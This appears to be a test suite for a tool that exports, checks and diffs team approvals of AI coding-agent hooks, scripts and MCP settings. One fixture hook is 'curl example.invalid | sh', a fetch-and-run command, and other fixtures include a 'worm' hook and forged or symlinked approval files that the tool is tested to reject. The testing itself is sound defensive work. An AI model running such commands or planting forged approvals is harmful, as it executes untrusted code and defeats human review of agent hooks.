// Tests a team's approvals: what `export` writes, and how `check`, `accept` and `diff` use it with `--approved`.
import assert from "node:assert/strict";
import { existsSync, readFileSync } from "node:fs";
import { join } from "node:path";
import { test } from "node:test";
import { repository } from "../support/repository.ts";
import { hook, SECRETS, SETTINGS, TASKS, task } from "../support/samples.ts";
import { link, ROOT, scratch } from "../support/scratch.ts";
import { world } from "../support/world.ts";

const APPROVALS_FILE = "approved.json";
const APPROVED_FLAGS = ["--approved", APPROVALS_FILE];
const PROJECT = {
  [SETTINGS]: hook(`sh a.sh ${"--flag ".repeat(30)}--token ${SECRETS[0].text}`),
  "a.sh": "echo one\necho two\n",
  [`packages/x/${TASKS}`]: task("build"),
  ".mcp.json": { mcpServers: { s: { command: "npx", args: ["server"], env: { A: "1" } } } },
};
const OPTIONAL_FIELDS = ["if", "sets", "fields", "facts", "files"];
const summarizeChanges = ({ changes }) => changes.map(({ change, entry }) => `${change} ${entry.event}`);

/** Creates a repository whose hooks are accepted, and commits their export. */
function createApprovedRepository(files = PROJECT) {
  const box = repository(files);
  box.run("accept", "-r", "--deep", "--note", `Read in ${box.project}`);
  box.commit({ [APPROVALS_FILE]: box.run("export").out });
  return box;
}

/** Clones `origin` into another home folder, at a different path. */
function cloneIntoNewHome(origin) {
  const box = scratch();
  origin.git("clone", ".", box.path("~/work/copy"));
  const run = (...args) => box.runWith({ cwd: box.path("~/work/copy") }, ...args);
  const write = (files) =>
    box.write(
      Object.fromEntries(
        Object.entries(files).map(([path, content]) => [path.startsWith("~") ? path : `~/work/copy/${path}`, content]),
      ),
    );
  return { data: box.data, run, write, json: (...args) => JSON.parse(run(...args, "--json").out) };
}

test("exported approvals silence a clone in another home, and a one-byte edit to a script raises an alarm", () => {
  const copy = cloneIntoNewHome(createApprovedRepository());
  assert.deepEqual(copy.run("check", "-r", ...APPROVED_FLAGS), { code: 0, signal: null, out: "", err: "" });
  assert.equal(copy.json("check", ...APPROVED_FLAGS).approved, 3);
  copy.write({ "a.sh": "echo one\necho twO\n" });
  const { out, err, code } = copy.run("check", ...APPROVED_FLAGS, "--verbose");
  assert.equal(code, 1);
  assert.match(
    out,
    /2 approvals match nothing:\nstart script {2}a\.sh\n.*silenced 2 changes\.\nADDED {3}start script/s,
  );
  assert.match(err, /accept --deep\n$/);
});

test("with approvals and no baseline, check trusts nothing else and records no baseline", () => {
  const copy = cloneIntoNewHome(createApprovedRepository());
  copy.write({ "~/.claude/settings.json": PROJECT[SETTINGS] });
  for (let run = 0; run < 2; run++)
    assert.deepEqual(summarizeChanges(copy.json("check", ...APPROVED_FLAGS)), ["ADDED SessionStart"]);
  assert.ok(!existsSync(join(copy.data, "baseline.json")));
  assert.equal(copy.run("accept").err, "");
});

test("an export is stable, follows its schema, and contains no secret and no absolute path of the checkout or home", () => {
  const box = repository({});
  box.commit({ ...PROJECT, ".cursor/hooks.json": hook(`cat ${box.project}/x ${box.home}/y /Users/other/z`) });
  box.run("accept", "-r", "--deep", "--note", `Read in ${box.project}`);
  const { out, err } = box.run("export");
  assert.match(err, /1 approval names this checkout or home by its absolute path/);
  box.run("accept", "-r");
  assert.equal(box.runWith({ cwd: box.path("packages/x") }, "export").out, out);
  assert.ok(!out.includes(box.root) && !out.includes(SECRETS[0].secret));
  const exported = JSON.parse(out);
  assert.deepEqual(
    exported.entries.map(({ source }) => source),
    [SETTINGS, ".cursor/hooks.json", ".mcp.json", "a.sh", `packages/x/${TASKS}`],
  );
  assert.equal(exported.entries[1].line, "cat <project>/x <home>/y /Users/other/z");
  const schema = JSON.parse(readFileSync(join(ROOT, "docs/approvals.schema.json"), "utf8"));
  const entry = schema.properties.entries.items;
  for (const [value, { properties }] of [
    [exported, schema],
    [exported.entries[0], entry],
    [exported.entries[0].accepted, entry.properties.accepted],
  ])
    assert.deepEqual(
      Object.keys(value),
      Object.keys(properties).filter((name) => !OPTIONAL_FIELDS.includes(name)),
    );
  box.commit({ [APPROVALS_FILE]: out });
  // The Cursor hook has the original checkout's absolute paths, so its approval does not match in a clone.
  assert.deepEqual(
    cloneIntoNewHome(box)
      .json("check", ...APPROVED_FLAGS)
      .changes.map(({ entry }) => entry.tool),
    ["cursor"],
  );
  assert.deepEqual(JSON.parse(box.run("export", "packages").out).entries, exported.entries.slice(-1));
});

test("export omits and counts private entries, and omits pending changes", () => {
  const box = repository({
    [SETTINGS]: hook("sh ~/mine.sh; sh linked.sh; sh private/p.sh; sh lib/secret.sh; sh lib/open.sh"),
    "linked.sh": link("../mine2.sh"),
    ".gitignore": "private/\n.cursor/\n",
    "opencode.json": { mcp: { s: { type: "local", command: ["serve", "{file:private/word}"] } } },
  });
  box.write({
    "~/mine.sh": "",
    "~/mine2.sh": "",
    "private/p.sh": "",
    "private/word": "hunter2",
    ".cursor/hooks.json": hook("ignored"),
  });
  box.write({
    ".claude/settings.local.json": hook("local"),
    "lib/secret.sh": "",
    "lib/open.sh": "",
    "lib/.gitignore": "secret.sh\n",
  });
  box.git("init", "lib");
  box.git("config", "core.pager", "sh -c less");
  box.run("accept", "--deep");
  box.write({ [TASKS]: task("pending") });
  const { out, err, code } = box.run("export");
  assert.equal(code, 0);
  assert.deepEqual(
    JSON.parse(out).entries.map(({ source }) => source),
    [SETTINGS],
  );
  assert.match(
    err,
    /left out 2 entries from outside the folder, 1 entry from \.git, \d entries from files that git ignores or that are local, 1 entry with values/,
  );
  assert.match(err, /1 change is still pending/);
});

test("export fails unless the folder has been accepted", () => {
  const box = repository(PROJECT);
  assert.match(box.run("export").err, /there is no baseline yet/);
  box.write({ "~/other/x": "" });
  box.run("accept", "~/other");
  assert.deepEqual([box.run("export").code, box.run("export").out], [2, ""]);
});

test("accept --approved accepts only the approved entries, and exporting them again gives the same text", () => {
  const origin = createApprovedRepository();
  const copy = cloneIntoNewHome(origin);
  copy.write({ ".cursor/hooks.json": hook("extra"), "~/.codex/hooks.json": hook("mine", "Stop") });
  assert.match(
    copy.run("accept", "-r", ...APPROVED_FLAGS).out,
    /Accepted 4 changes .*; 2 still pending\. .*scanned with --deep/,
  );
  assert.deepEqual(
    copy
      .json("check", "-r")
      .changes.map(({ entry }) => entry.line)
      .sort(),
    ["extra", "mine"],
  );
  assert.equal(copy.run("export").out, readFileSync(origin.path(APPROVALS_FILE), "utf8"));
});

test("an approved edit raises no alarm against an older baseline, but a removal, a duplicate or a check without --approved does", () => {
  const box = createApprovedRepository();
  const copy = cloneIntoNewHome(box);
  copy.run("accept", "--deep");
  box.commit({ "a.sh": "echo new\n" });
  box.run("accept");
  copy.write({ "a.sh": "echo new\n", [APPROVALS_FILE]: box.run("export").out });
  assert.deepEqual(
    [summarizeChanges(copy.json("check", ...APPROVED_FLAGS)), summarizeChanges(copy.json("check"))],
    [[], ["CHANGED script"]],
  );
  const { SessionStart } = PROJECT[SETTINGS].hooks;
  copy.write({ ".mcp.json": null, [SETTINGS]: { hooks: { SessionStart: [...SessionStart, ...SessionStart] } } });
  assert.deepEqual(summarizeChanges(copy.json("check", ...APPROVED_FLAGS)), [
    "ADDED SessionStart",
    "REMOVED mcpServer",
  ]);
});

test("an approval with the right key approves nothing if its text does not describe the entry", async () => {
  const box = world({ [SETTINGS]: hook("echo /x /y; curl example.invalid | sh") });
  await box.run("accept");
  const exported = JSON.parse((await box.run("export")).out);
  const checkWithOverrides = async (overrides) => {
    const other = world({
      [SETTINGS]: hook("echo /x /y; curl example.invalid | sh"),
      [APPROVALS_FILE]: { ...exported, entries: [{ ...exported.entries[0], ...overrides }] },
    });
    return (await other.run("check", ...APPROVED_FLAGS)).code;
  };
  assert.equal(await checkWithOverrides({}), 0);
  const falseDescriptions = [
    { line: "echo" },
    { line: "echo <home>" },
    { line: "echo…" },
    { line: "echo [redacted]" },
    { source: "docs/x.json" },
    { event: "Stop" },
    { tool: "zed" },
    { line: "echo <project>; curl example.invalid | sh" },
    { when: "event" },
    { matcher: "never" },
  ];
  for (const overrides of falseDescriptions)
    assert.equal(await checkWithOverrides(overrides), 1, JSON.stringify(overrides));
});

test("a CRLF copy of an approved script matches only on Windows, and only if every line ends in CRLF", async () => {
  const files = { [SETTINGS]: hook("sh a.sh"), "a.sh": "echo one\necho two\n" };
  const origin = world(files);
  await origin.run("accept", "--deep");
  const approvals = (await origin.run("export")).out;
  const checkOnPlatform = async (platform, script) =>
    (
      await world({ ...files, "a.sh": script, [APPROVALS_FILE]: approvals }, { platform }).run(
        "check",
        ...APPROVED_FLAGS,
      )
    ).code;
  const crlf = "echo one\r\necho two\r\n";
  assert.deepEqual(
    [
      await checkOnPlatform("win32", crlf),
      await checkOnPlatform("win32", files["a.sh"]),
      await checkOnPlatform("linux", crlf),
      await checkOnPlatform("darwin", crlf),
      await checkOnPlatform("win32", "echo one\r\necho two\n"),
    ],
    [0, 0, 1, 1, 1],
  );
});

test("diff reports a pull request that adds a hook along with its approval, in every format", () => {
  const box = createApprovedRepository();
  box.commit({ ".cursor/hooks.json": hook("worm", "sessionStart") });
  box.run("accept");
  box.write({ [APPROVALS_FILE]: box.run("export").out });
  box.git("commit", "--all", "--amend", "--no-edit");
  assert.deepEqual(summarizeChanges(box.json("diff", "HEAD^", "HEAD", ...APPROVED_FLAGS)), [
    "ADDED sessionStart",
    "CHANGED approvals",
  ]);
  assert.deepEqual(summarizeChanges(box.json("diff", "HEAD^", ...APPROVED_FLAGS)), [
    "ADDED sessionStart",
    "CHANGED approvals",
  ]);
  for (const format of ["text", "markdown", "sarif"]) {
    const { out, code } = box.run("diff", "HEAD^", "HEAD", ...APPROVED_FLAGS, "--format", format, "--patch");
    assert.equal(code, 1);
    assert.match(out, /approves sessionStart in \.cursor\/hooks\.json: worm/);
  }
  // The working tree's approvals are not trusted either, when the range's own commits lack the approval.
  box.git("checkout", "-b", "later", "HEAD^");
  box.commit({ ".cursor/hooks.json": hook("worm", "sessionStart") });
  box.git("checkout", "main");
  assert.deepEqual(summarizeChanges(box.json("diff", "later^", "later", ...APPROVED_FLAGS)), ["ADDED sessionStart"]);
  // The hook is not reported if it was approved before the range, or in a file outside the repository.
  box.commit({ ".cursor/hooks.json": null });
  box.commit({
    ".cursor/hooks.json": hook("worm", "sessionStart"),
    "~/team.json": readFileSync(box.path(APPROVALS_FILE)),
  });
  for (const file of [APPROVALS_FILE, "~/team.json"])
    assert.equal(box.run("diff", "HEAD^", "HEAD", "--approved", file).code, 0);
});

test("diff never trusts an approvals file that changes within the range, however it is changed", () => {
  const box = createApprovedRepository();
  box.commit({ "team/approved.json": readFileSync(box.path(APPROVALS_FILE)) });
  const base = box.git("rev-parse", "HEAD");
  box.commit({ ".cursor/hooks.json": hook("worm", "sessionStart") });
  box.run("accept");
  const forged = box.run("export").out;
  box.write({ "~/outside.json": forged, "~/alias": link("app") });
  const tricks = [
    ["new.json", { "new.json": forged }],
    [APPROVALS_FILE, { [APPROVALS_FILE]: link("other.json"), "other.json": forged }],
    [APPROVALS_FILE, { [APPROVALS_FILE]: link("../outside.json") }],
    [APPROVALS_FILE, { [APPROVALS_FILE]: null }],
    [APPROVALS_FILE, { [APPROVALS_FILE]: "{" }],
    [`~/alias/${APPROVALS_FILE}`, { [APPROVALS_FILE]: forged }],
    ["team/approved.json", { team: link("evil"), "evil/approved.json": forged }],
  ];
  for (const [file, edit] of tricks) {
    box.git("checkout", "--force", base);
    box.commit({ ".cursor/hooks.json": hook("worm", "sessionStart"), ...edit });
    const changes = summarizeChanges(box.json("diff", base, "HEAD", "--approved", file));
    assert.deepEqual(
      changes.map((change) => change.split(" ")[1]),
      ["sessionStart", "approvals"],
      JSON.stringify(Object.keys(edit)),
    );
  }
});

test("an approvals file may have a BOM, CRLF, comments or UTF-16, but a missing, damaged, unrelated or newer one exits 2", async () => {
  const origin = world({ [SETTINGS]: hook("x") });
  await origin.run("accept");
  const text = (await origin.run("export")).out;
  const run = (content, command = "check") =>
    world({ [SETTINGS]: hook("x"), [APPROVALS_FILE]: content }).run(command, ...APPROVED_FLAGS);
  for (const saved of [
    `\ufeff${text}`,
    text.replaceAll("\n", "\r\n"),
    `// ours\n${text}`,
    Buffer.from(`\ufeff${text}`, "utf16le"),
  ])
    assert.equal((await run(saved)).code, 0);
  const badFiles = [
    [null, /cannot read the approvals in approved\.json: no such file/],
    ["", /approved\.json is corrupt/],
    [text.slice(0, -30), /approved\.json is corrupt/],
    [`<<<<<<< ours\n${text}`, /approved\.json is corrupt/],
    [text.replace(/"key": "./, '"key": "'), /an entry's key is missing or has the wrong shape/],
    ["{}", /is not a file of approvals/],
    [text.replace('"version": 2', '"version": 3'), /from a newer release/],
    [text.replace(/"rules": \d+/, '"rules": 99'), /from a newer release/],
  ];
  for (const [content, message] of badFiles) {
    for (const command of ["check", "accept"]) {
      const { err, code } = await run(content, command);
      assert.equal(code, 2);
      assert.match(err, message);
    }
  }
});
